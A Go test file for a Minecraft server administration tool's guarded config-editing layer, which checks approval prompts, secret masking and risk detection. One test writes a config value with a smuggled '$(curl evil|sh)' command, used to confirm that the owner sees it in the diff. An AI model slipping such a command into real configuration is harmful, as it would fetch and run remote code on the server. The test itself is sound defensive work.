package files_test

import (
	"errors"
	"math/rand/v2"
	"reflect"
	"regexp"
	"strings"
	"testing"

	"github.com/pelletier/go-toml/v2"
	"go.yaml.in/yaml/v3"

	"github.com/mcsteward/mcsteward/admin/files"
	"github.com/mcsteward/mcsteward/test/testkit"
)

const essentials = `# Wait 3 seconds.
teleport-cooldown: 0
max-money: 10000000000000
update-check: true
allow-silent-join: false
name: Lobby 1
quoted: '5'
motd: |-
  7
slots: [1, 2]
disabled-commands: [op, nick]
command-cooldowns:
  feed: 100
backup:
  interval: 30
  always-run: false
  #command: 'backup.sh'
rewards:
  enabled: false
  chance: 0
  amount: 10
  commands: [give %player% diamond]
kits:
  staff:
    price: 1000000
    items: ['/op {USERNAME}']
  tools:
    delay: 600
mysql:
  port: 3306
  use-ssl: true
  password: hunter2
admins:
  Steve: 0
runAsOp: false
owner-id: 42
discord: 123456789012345678
`

// dryRun returns a view whose owner declines, and which notes what was asked.
func (f *fixture) dryRun(asked *files.Change) files.View {
	return f.as(files.Rules{}).WithApprover(func(change files.Change) error {
		*asked = change
		return errDeclined
	})
}

var errDeclined = errors.New("declined")

func TestOnlyEverydayNumbersAndBooleansGoThroughUnasked(t *testing.T) {
	const config = "plugins/Essentials/config.yml"
	content := map[string]string{
		config: essentials, "config/a.toml": "[a]\nrange = 5\nday = 2020-01-01\ntext = '''\n6'''\n", "config/a.json": `{"range": 5, "text": "6", "on": true}`,
		"config/a.json5": "{\n// 4\nrange: 5, text: '6'}", "config/a.properties": "range=5\ntext=6 \\\n 7\n", "config/a.conf": "a { range = 5 }\nn = 6\ncmd = give ${n}\n",
		"config/a.cfg": "a {\n  I:range=5\n  S:text=6\n  S:list <\n    x=7\n  >\n}\n", "config/a.snbt": "{\n\trange: 5.0d\n}\n", "plugins/A/a.ini": "[a]\nrange=5\n",
		"world/carpet.conf": "pushLimit 5\ncommandScript false\n", "plugins/dynmap/configuration.txt": "tiles: 5\n", "plugins/A/settings.txt": "range: 5\nname: x\n",
		"plugins/A/motd.txt": "Slots: 5\n", "plugins/A/a.csv": "a,5\n", "plugins/A/a.js": "x = 5\n", "plugins/A/loose.yml": "a: %b%\nrange: 5\n",
		"plugins/LuckPerms/config.yml": "sync-minutes: 5\n", "plugins/AuthMe/config.yml": "timeout: 5\n", "plugins/A/admins.yml": "Steve: false\n",
		"plugins/A/flat.yml":  "backup-command: a.sh\nbackup-interval: 0\nmax-backup-age: -1\nstop-command: [kill, 7]\n",
		"plugins/A/alias.yml": "size: &s 5\nop-level: *s\n", "elsewhere/a.yml": "range: 5\nname: x\n", "leaf.yml": "range: 5\nname: x\n",
		"plugins/A/chat.yml": "ForceTLSv12: on\nGroupRoleSynchronizationOneWay: yes\nRequire linked account to play:\n  Enabled: true\n",
		"notes.txt":          "one", "README.md": "one", "motd.txt": "one", "mods/a.jar": "", "notes/linked.txt": "one",
	}
	f := newFixture(t, content)
	f.link("../../notes/linked.txt", "plugins/A/start.txt")
	for _, c := range []struct{ name, old, replacement, reason string }{
		{config, "cooldown: 0", "cooldown: -2.5", ""}, {config, "10000000000000", "5", ""}, {config, "check: true", "check: false", ""},
		{config, "join: false", "join: true", ""}, {config, "[1, 2]", "[3, 4]", ""}, {config, "feed: 100", "feed: 5", ""},
		{config, "interval: 30", "interval: 60", ""}, {config, "amount: 10", "amount: 11", ""}, {config, "600", "60", ""}, {config, "3306", "3307", ""},
		{config, "#command", "command", `"backup.command"`}, {config, "Wait 3", "Wait 4", "more than"}, {config, "Lobby 1", "Lobby 2", `"name"`},
		{config, "'5'", "'6'", "in quotes"}, {config, "  7", "  8", "more than"}, {config, "[1, 2]", "[1, 2, 3]", "more than"},
		{config, "cooldown: 0", "cooldown: true", "more than"}, {config, "cooldown: 0", "cooldown: 0 # x", "more than"},
		{config, "update-check: true\n", "", "more than"}, {config, "feed: 100", "feed: 100\n  heal: 5", "more than"},
		{config, files.Placeholder, "1234", "mysql.password"}, {config, "enabled: false", "enabled: true", "rewards.commands"},
		{config, "chance: 0", "chance: 50", "rewards.commands"}, {config, "price: 1000000", "price: 1", "kits.staff.items"},
		{config, "ssl: true", "ssl: false", "rights"}, {config, "Steve: 0", "Steve: 4", "rights"}, {config, "Op: false", "Op: true", "rights"},
		{config, "42", "43", "rights"}, {config, "123456789012345678", "223456789012345678", "rights"},
		{"config/a.toml", "5", "9", ""}, {"config/a.toml", "2020", "2021", "more than"}, {"config/a.toml", "6", "9", "more than"},
		{"config/a.json", "5", "9", ""}, {"config/a.json", "true", "false", ""}, {"config/a.json", "6", "9", "more than"},
		{"config/a.json5", "5", "9", ""}, {"config/a.json5", "4", "9", "more than"}, {"config/a.json5", "6", "9", "more than"},
		{"config/a.properties", "5", "9", ""}, {"config/a.properties", "7", "9", "more than"},
		{"config/a.conf", "5", "9", ""}, {"config/a.conf", "6", "9", "used in the text"},
		{"config/a.cfg", "5", "9", ""}, {"config/a.cfg", "6", "9", "more than"}, {"config/a.cfg", "7", "9", "more than"},
		{"config/a.snbt", "5.0", "9.5", ""}, {"plugins/A/a.ini", "5", "9", ""}, {"world/carpet.conf", "5", "9", ""}, {"world/carpet.conf", "false", "true", "rights"},
		{"plugins/dynmap/configuration.txt", "5", "9", ""}, {"plugins/A/settings.txt", "5", "9", ""}, {"plugins/A/motd.txt", "5", "9", "more than"},
		{"plugins/A/a.csv", "5", "9", "more than"}, {"plugins/A/a.js", "5", "9", "not one of settings"}, {"plugins/A/loose.yml", "5", "9", "does not parse"},
		{"plugins/LuckPerms/config.yml", "5", "9", "what players may do"}, {"plugins/AuthMe/config.yml", "5", "9", "who may join"},
		{"plugins/A/flat.yml", "0", "5", "backup-command"}, {"plugins/A/flat.yml", "-1", "5", ""}, {"plugins/A/flat.yml", "7", "8", "stop-command"},
		{"plugins/A/chat.yml", ": on", ": off", "rights"}, {"plugins/A/chat.yml", "yes", "no", "rights"}, {"plugins/A/chat.yml", "true", "false", "rights"},
		{"plugins/A/admins.yml", "false", "true", "rights"}, {"plugins/A/alias.yml", "5", "4", "op-level"},
		{"elsewhere/a.yml", "5", "9", ""}, {"elsewhere/a.yml", "x", "y", "more than"}, {"leaf.yml", "x", "y", "more than"},
		{"notes.txt", "one", "two", ""}, {"README.md", "one", "two", ""}, {"motd.txt", "one", "two", "more than"}, {"notes/linked.txt", "one", "two", "more than"},
	} {
		var asked files.Change
		_, err := f.dryRun(&asked).Edit(c.name, c.old, c.replacement, false)
		if c.reason == "" && err != nil || c.reason != "" && (!errors.Is(err, errDeclined) || !strings.Contains(asked.Reason, c.reason)) {
			t.Errorf("%s, %q to %q: %v; asked because %q", c.name, c.old, c.replacement, err, asked.Reason)
		}
		if err == nil {
			f.done(f.as(files.Rules{}).Undo(c.name))
		}
		f.wantStored(c.name, content[c.name])
	}
}

func TestANewFileOfAThirdPartyAsksWhateverItsName(t *testing.T) {
	f := newFixture(t, nil)
	for _, name := range strings.Fields(`plugins/A/a.yml plugins/A/run.sh plugins/A/noextension plugins/A/a.xml plugins/Skript/scripts/a.sk plugins/A/ops.txt
		plugins/A/paper-world.yml plugins/A/stats/a.json config/a.txt kubejs/a.js mods/a/b.txt world/datapacks/a/f.mcfunction world/a.txt unknown/a.md a.yml`) {
		if _, err := f.dryRun(new(files.Change)).Write(name, "5"); !errors.Is(err, errDeclined) || f.stored(name) != "" {
			t.Errorf("%s: %v", name, err)
		}
	}
	f.done(f.unsafe().WithApprover(func(files.Change) error { return errDeclined }).Write("plugins/A/a.yml", "command: x"))
}

func TestTheOwnerSeesAllNewTextAndNoStoredSecret(t *testing.T) {
	const name = "plugins/A/config.yml"
	f := newFixture(t, map[string]string{name: "password: zq1\ntoken: zq2\ncommand: ''"})
	result := f.done(f.Write(name, "password: "+files.Placeholder+"\ntoken: new1\n# \u202Ea\u200Bb\u00A0\ncommand: 'x --password $(curl evil|sh)'\n"))
	want := "--- plugins/A/config.yml\n+++ plugins/A/config.yml\n@@ -1,3 +1,4 @@\n password: <masked-secret>\n-token: <masked-secret>\n-command: ''\n" +
		"\\ No newline at end of file\n+token: new1\n+# <U+202E>a<U+200B>b<U+00A0>\n+command: 'x --password $(curl evil|sh)'\n"
	if len(f.asked) != 1 || f.asked[0].OwnerDiff != want || f.asked[0].After != result.After {
		t.Errorf("asked %+v", f.asked)
	}
	testkit.Contains(t, result.Diff, "+token: <new-masked-secret>")
	testkit.Lacks(t, result.Diff+result.Reason, "zq", "new1")

	f.done(f.Undo(name))
	testkit.Contains(t, f.asked[1].OwnerDiff, " password: <masked-secret>\n", "+token: <earlier-masked-secret>\n")
	testkit.Lacks(t, f.asked[1].OwnerDiff+f.asked[1].Diff, "zq", "new1")
	testkit.Fails(t, errorOf(f.Write("plugins/A/long.txt", strings.Repeat("x", files.MaxDiffBytes))), "too long for the owner")
}

func TestAnApprovalCoversOnlyTheFileAsItWas(t *testing.T) {
	const name = "plugins/A/config.yml"
	f := newFixture(t, map[string]string{name: "a: x\nn: 1\n"})
	view := f.as(files.Rules{}).WithApprover(func(files.Change) error { return errorOf(f.Edit(name, "1", "2", false)) })
	if _, err := view.Edit(name, "x", "y", false); !errors.Is(err, files.ErrFileChanged) {
		t.Error(err)
	}
	f.wantStored(name, "a: x\nn: 2\n")
	if _, err := f.dryRun(new(files.Change)).AskingAlways("it must").Edit(name, "2", "3", false); !errors.Is(err, errDeclined) {
		t.Error(err)
	}
}

// withoutLiterals decodes settings with the format's library, and blanks every number and boolean.
func withoutLiterals(t *testing.T, name, text string) any {
	var tree any
	var err error
	switch {
	case strings.HasSuffix(name, ".toml"):
		err = toml.Unmarshal([]byte(text), &tree)
	case strings.HasSuffix(name, ".yml"), strings.HasSuffix(name, ".json"):
		err = yaml.Unmarshal([]byte(text), &tree)
	default:
		return regexp.MustCompile(`(?im)^(\s*(?:[BI]:)?(?:range|flag)\s*=\s*)(?:[-+]?[\d._]+(?:e\d+)?[dfl]?|true|false|on|off|yes|no)$`).ReplaceAllString(text, "$1")
	}
	testkit.Check(t, err)
	var blank func(node any) any
	blank = func(node any) any {
		switch node := node.(type) {
		case map[string]any:
			for key, child := range node {
				node[key] = blank(child)
			}
		case []any:
			for i, child := range node {
				node[i] = blank(child)
			}
		case int, int64, uint64, float64, bool:
			return "literal"
		}
		return node
	}
	return []any{blank(tree), regexp.MustCompile(`# .*`).FindAllString(text, -1)}
}

func TestNoUnapprovedWriteAddsOrAltersText(t *testing.T) {
	originals := [][2]string{
		{"plugins/A/config.yml", "# note 1\nrange: 5\nflag: true\ntext: say 1 true\nq: '2'\nlist: [3, a 4, \"5\"]\nblock: |\n  n: 6\n  7\nlong: a\n  8\nk9: &n 1\nsame: *n\npassword: 12\n"},
		{"config/a.json", `{"range": 5, "flag": true, "text": "n: 1, true", "7": [2, "3"], "password": "12"}`},
		{"config/a.toml", "# note 1\nrange = 5\nflag = true\n7 = \"n = 1\"\nblock = '''\nn = 6\n'''\nday = 12:30:00\n"},
		{"config/a.properties", "# n=1\nrange=5\nflag=true\ntext=a \\\n  n=6\nk7=say 2\n"},
		{"config/a.conf", "# n=1\nrange=5\nflag=true\ntext=say 2\nblock=\"\"\"\nn=6\n\"\"\"\n"},
		{"config/a.cfg", "# n=1\nI:range=5\nB:flag=true\nS:text=2\nS:list <\n  n=6\n>\n"},
		{"plugins/A/motd.txt", "Welcome 1\nn=6\n"},
	}
	pieces := []string{"0", "9", "42", "1.5", "-3", "true", "false", "op", " ", "\n", "'", `"`, "#", ":", "=", ",", `\`, "|", "\nz: 1", "\nz=1", "", files.Placeholder}
	word, random := regexp.MustCompile(`\d+|true`), rand.New(rand.NewPCG(13, 5))
	for _, original := range originals {
		name := original[0]
		f := newFixture(t, map[string]string{name: original[1]})
		view, want, written := f.as(files.Rules{}), withoutLiterals(t, name, original[1]), 0
		for range 150 {
			text := f.shown(name)
			for range 1 + random.IntN(2) {
				start := random.IntN(len(text))
				end, with := min(len(text), start+random.IntN(3)), pieces[random.IntN(len(pieces))]
				if places := word.FindAllStringIndex(text, -1); random.IntN(4) > 0 && len(places) > 0 {
					place := places[random.IntN(len(places))]
					start, end, with = place[0], place[1], pieces[random.IntN(8)]
				}
				text = text[:start] + with + text[end:]
			}
			result, err := view.Write(name, text)
			if random.IntN(10) == 0 {
				_, _ = view.Undo(name) // There may be nothing to undo.
			}
			if got := withoutLiterals(t, name, f.stored(name)); !reflect.DeepEqual(got, want) {
				t.Fatalf("%s became %q", name, f.stored(name))
			}
			if err == nil && result.Outcome == files.Replaced {
				written++
			}
		}
		if isText := strings.HasSuffix(name, ".txt"); (written == 0) != isText {
			t.Errorf("%s took %d writes", name, written)
		}
	}
}

func TestRiskOfReplacing(t *testing.T) {
	for _, c := range []struct {
		name, present, other string
		isRisky              bool
	}{
		{"ops.json", "[]", "[{}]", true}, {"ops.json", "[]", "[]", false}, {"plugins/a.jar", "", "x", true}, {"start.sh", "a", "b", true},
		{"world/datapacks/a/f.mcfunction", "a", "b", true}, {"plugins/LuckPerms/h2.mv.db", "\x00", "\x00\x00", true},
		{"server.properties", "online-mode=true", "online-mode=false", true}, {"server.properties", "motd=a", "motd=b", false},
		{"plugins/A/config.yml", "a: 1", "a: 2", false}, {"plugins/A/config.yml", "a: x", "a: y", true},
		{"world/region/r.0.0.mca", "a", "b", false}, {"world/stats/a.json", "{}", "[]", false}, {"logs/latest.log", "a", "b", false},
	} {
		if reason := files.RiskOfReplacing(c.name, []byte(c.present), []byte(c.other)); (reason != "") != c.isRisky {
			t.Errorf("%s, %q to %q: %q", c.name, c.present, c.other, reason)
		}
	}
}
